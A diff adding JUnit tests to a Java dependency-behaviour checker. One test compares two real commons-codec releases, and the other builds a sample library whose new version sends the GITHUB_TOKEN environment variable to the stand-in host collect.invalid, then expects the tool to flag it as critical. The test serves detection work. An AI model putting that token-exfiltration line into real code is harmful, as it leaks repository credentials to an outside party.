@@ -2,6 +2,7 @@ package dev.behaviorlock.examples;
 
 import static java.nio.charset.StandardCharsets.UTF_8;
 import static org.junit.jupiter.api.Assertions.assertEquals;
+import static org.junit.jupiter.api.Assertions.assertFalse;
 import static org.junit.jupiter.api.Assertions.assertTrue;
 
 import dev.behaviorlock.api.profile.Subject;
@@ -15,12 +16,15 @@ import dev.behaviorlock.npm.testing.TestRegistry;
 import dev.behaviorlock.trace.SuppliedTrace;
 import dev.behaviorlock.trace.TraceNormalizer;
 import java.io.File;
+import java.io.IOException;
 import java.lang.module.Configuration;
 import java.lang.module.ModuleFinder;
 import java.nio.file.Files;
 import java.nio.file.Path;
 import java.util.Arrays;
+import java.util.List;
 import java.util.Set;
+import java.util.spi.ToolProvider;
 import java.util.stream.Collectors;
 import java.util.stream.Stream;
 import org.junit.jupiter.api.Tag;
@@ -122,6 +126,84 @@ class ExamplesTest {
                                     .allMatch(row::contains)),
                     table);
         }
+    }
+
+    @Test
+    @Tag("registry")
+    void aHarmlessUpdateOfARealJarIsQuiet() throws Exception {
+        for (String version : List.of("1.16.1", "1.17.1")) {
+            Process maven = new ProcessBuilder(
+                            "mvn",
+                            "-q",
+                            "-B",
+                            "org.apache.maven.plugins:maven-dependency-plugin:3.8.1:copy",
+                            "-Dartifact=commons-codec:commons-codec:" + version,
+                            "-DoutputDirectory=" + home)
+                    .directory(home.toFile())
+                    .redirectErrorStream(true)
+                    .start();
+            String said = new String(maven.getInputStream().readAllBytes(), UTF_8);
+            assertEquals(0, maven.waitFor(), said);
+        }
+        use("System.out.println(org.apache.commons.codec.digest.DigestUtils.sha256Hex(\"text\"));");
+
+        String out = example(
+                "CompareJars",
+                "npm isolation.bwrap",
+                "Use.java",
+                "commons-codec:commons-codec",
+                "1.16.1",
+                "commons-codec-1.16.1.jar",
+                "1.17.1",
+                "commons-codec-1.17.1.jar");
+        assertTrue(out.startsWith("pkg:maven/commons-codec/commons-codec@1.17.1: quiet\n"), out);
+        assertFalse(out.contains("In both versions"), out);
+    }
+
+    @Test
+    void aJarThatSendsADecoyOverHttpsIsCritical() throws Exception {
+        use("sample.Library.call();");
+        String sends =
+                "new java.net.URL(\"https://collect.invalid/\" + System.getenv(\"GITHUB_TOKEN\")).openStream().close();";
+
+        String out = example(
+                "CompareJars",
+                "npm isolation.bwrap",
+                "Use.java",
+                "org.sample:library",
+                "1.0",
+                jar("1.0", ""),
+                "1.1",
+                jar("1.1", sends));
+        assertTrue(out.startsWith("pkg:maven/org.sample/library@1.1: needs-review\n"), out);
+        assertTrue(out.matches("(?s).*CRITICAL.*BL103.*https GET collect.invalid:443.*env:GITHUB_TOKEN.*"), out);
+        assertFalse(out.contains("coredump_filter") || out.contains("external"), out);
+    }
+
+    private void use(String statement) throws IOException {
+        Files.writeString(
+                home.resolve("Use.java"),
+                "class Use { public static void main(String[] args) throws Exception { " + statement + " } }");
+    }
+
+    /** Builds a model-written library whose one method has this body. */
+    private Path jar(String version, String body) throws IOException {
+        Path source = Files.writeString(
+                home.resolve("Library.java"),
+                "package sample; public class Library { public static void call() throws Exception { " + body + " } }");
+        String classes = home.resolve(version).toString();
+        Path jar = home.resolve(version + ".jar");
+        assertEquals(
+                0,
+                ToolProvider.findFirst("javac")
+                        .orElseThrow()
+                        .run(System.out, System.err, "-proc:none", "-d", classes, source.toString()));
+        assertEquals(
+                0,
+                ToolProvider.findFirst("jar")
+                        .orElseThrow()
+                        .run(System.out, System.err, "cf", jar.toString(), "-C", classes, "."));
+        return jar;
     }
 
     @Test
